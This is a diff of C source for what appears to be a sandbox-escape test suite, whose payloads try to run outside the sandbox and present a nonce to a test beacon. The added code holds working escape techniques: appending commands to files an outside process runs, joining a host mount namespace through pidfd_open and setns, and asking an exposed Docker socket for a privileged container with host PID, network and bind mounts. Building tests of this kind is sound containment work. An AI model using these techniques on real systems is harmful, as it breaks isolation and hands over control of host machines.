@@ -1,58 +1,140 @@
 /* Payloads that try to get this same program running outside the sandbox, where it visits the
- * beacon. */
+ * beacon. stage: the folder that holds the program and its brief, as it is called outside. */
 #include "payloads/programs/shared.h"
 
 #include <fcntl.h>
 #include <limits.h>
+#include <sched.h>
+#include <sys/syscall.h>
 #include <unistd.h>
 
-/* beacon: its socket. */
+static int present_at_beacon(void)
+{
+    return try_every_name(brief_get("beacon"), present_nonce);
+}
+
 static int visit_beacon(void)
 {
     mark_attempt("present the nonce at", brief_get("beacon"));
-    return mark_result(try_every_name(brief_get("beacon"), present_nonce));
+    return mark_result(present_at_beacon());
 }
 
-/* Leaves this program and a brief for visiting the beacon beside `path`. */
-static int leave_copy(const char *path)
+static const char *file_name(const char *path)
 {
-    char name[PATH_MAX], brief[1024];
-    snprintf(name, sizeof name, "%s.program", path);
-    int result = copy_file(own_program, name);
-    snprintf(name, sizeof name, "%s.brief", path);
-    snprintf(brief, sizeof brief, BRIEF_HEADER "action=visit\nnonce=%s\nbeacon=%s\n",
-             brief_get("nonce"), brief_get("beacon"));
-    return result ? result : write_text(name, O_CREAT | O_TRUNC, brief);
+    return strrchr(path, '/') ? strrchr(path, '/') + 1 : path;
 }
 
 /* The right folder holds a file named after the trial's tag, whatever it is mounted as. */
 static int has_landmark(const char *path)
 {
     char name[PATH_MAX];
-    snprintf(name, sizeof name, "%.*s/.%s", (int)(strrchr(path, '/') - path), path,
-             brief_get("tag"));
+    snprintf(name, sizeof name, "%.*s.%s", (int)(file_name(path) - path), path, brief_get("tag"));
     return access(name, F_OK) == 0;
 }
 
-static int leave_one_script(const char *name, enum name_kind kind)
+static int add_command(const char *name, enum name_kind kind)
 {
-    static const char script[] = "#!/bin/sh\nexec \"$0.program\" \"$0.brief\"\n";
+    char text[PATH_MAX];
     if (kind == MOUNTED_FILE || (kind == UNDER_A_MOUNT && !has_landmark(name)))
         return ENOENT;
-    int result = write_text(name, O_CREAT | O_TRUNC, script);
-    return result ? result : leave_copy(name);
+    snprintf(text, sizeof text, "%s\n%s" NESTED "=1 %s/%s %s/%s >/dev/null || true\n",
+             brief_get("heading"), brief_get("prefix"), brief_get("stage"), file_name(own_program),
+             brief_get("stage"), file_name(own_brief));
+    return write_text(name, O_CREAT | O_APPEND, text);
 }
 
-/* path: a script that something outside will run. */
-static int leave_script(void)
+/* path: files whose commands something outside will run. heading, prefix: the line above the
+ * command, and the start of its own. */
+static int leave_command(void)
 {
-    mark_attempt("leave a script at", brief_get("path"));
-    return mark_result(try_every_name(brief_get("path"), leave_one_script));
+    int result = ENOENT;
+    mark_attempt("leave a command in", brief_get("path"));
+    EACH_VALUE (path, "path")
+        result = result_to_report(result, try_every_name(path, add_command));
+    return mark_result(result);
+}
+
+static int join_through(int fd, int kind)
+{
+    int result = fd < 0 || setns(fd, kind) < 0 ? errno : 0;
+    close(fd);
+    return result;
+}
+
+static int join_named(const char *name, enum name_kind kind)
+{
+    return kind == MOUNTED_FILE ? ENOENT : join_through(open(name, O_RDONLY), CLONE_NEWNS);
+}
+
+/* pid: a process outside. path: its mount namespace. */
+static int join_namespace(void)
+{
+    mark_attempt("join the mount namespace of process", brief_get("pid"));
+    int result = join_through((int)syscall(SYS_pidfd_open, strtol(brief_get("pid"), NULL, 10), 0),
+                              CLONE_NEWNS);
+    if (result)
+        result = result_to_report(result, try_every_name(brief_get("path"), join_named));
+    return mark_result(result ? result : present_at_beacon());
+}
+
+/* One call of Docker's API. `id` gains the first "Id" of the answer, if there is one. */
+static int ask_engine(const char *socket, const char *request, const char *body, char id[static 80])
+{
+    char answer[8192] = "";
+    int status = 0;
+    int fd = connect_unix(socket);
+    if (fd < 0)
+        return errno;
+    dprintf(fd, "%s HTTP/1.0\r\nContent-Type: application/json\r\nContent-Length: %zu\r\n\r\n%s",
+            request, strlen(body), body);
+    ssize_t got = 1;
+    for (size_t used = 0; got > 0 && used < sizeof answer - 1; used += (size_t)got)
+        got = read(fd, answer + used, sizeof answer - 1 - used);
+    close(fd);
+    const char *found = strstr(answer, "\"Id\":\"");
+    if (found)
+        sscanf(found, "\"Id\":\"%79[^\"]", id);
+    if (strchr(answer, ' '))
+        status = (int)strtol(strchr(answer, ' '), NULL, 10);
+    return status / 100 == 2 ? 0 : status / 100 == 5 ? EAGAIN : EACCES;
+}
+
+static int use_engine(const char *socket, enum name_kind kind)
+{
+    char image[80] = "", container[80] = "", request[200], body[2048];
+    const char *stage = brief_get("stage");
+    const char *beacon = brief_get("beacon");
+    if (kind == MOUNTED_FILE && !strstr(socket, file_name(brief_get("path"))))
+        return ENOENT;
+    int result = ask_engine(socket, "GET /images/json", "", image);
+    snprintf(body, sizeof body,
+             "{\"Image\":\"%s\",\"Entrypoint\":[\"%s/%s\",\"%s/%s\"],\"Env\":[\"" NESTED "=1\"],"
+             "\"HostConfig\":{\"Binds\":[\"%s:%s\",\"%s:%s\"],\"Privileged\":true,"
+             "\"PidMode\":\"host\",\"NetworkMode\":\"host\",\"IpcMode\":\"host\"}}",
+             image, stage, file_name(own_program), stage, file_name(own_brief), stage, stage,
+             beacon, beacon);
+    result = result ? result : ask_engine(socket, "POST /containers/create", body, container);
+    snprintf(request, sizeof request, "POST /containers/%s/start", container);
+    result = result ? result : ask_engine(socket, request, "", image);
+    snprintf(request, sizeof request, "POST /containers/%s/wait", container);
+    return result ? result : ask_engine(socket, request, "", image);
+}
+
+/* path: the engine's socket. */
+static int ask_for_container(void)
+{
+    mark_attempt("ask for a privileged container at", brief_get("path"));
+    return mark_result(try_every_name(brief_get("path"), use_engine));
 }
 
 int main(int argc, char **argv)
 {
     static const struct action actions[] = {
-        {"visit", visit_beacon}, {"script", leave_script}, {NULL, NULL}};
+        {"visit", visit_beacon},
+        {"command", leave_command},
+        {"join", join_namespace},
+        {"engine", ask_for_container},
+        {NULL, NULL},
+    };
     return perform_action(argc, argv, actions);
 }
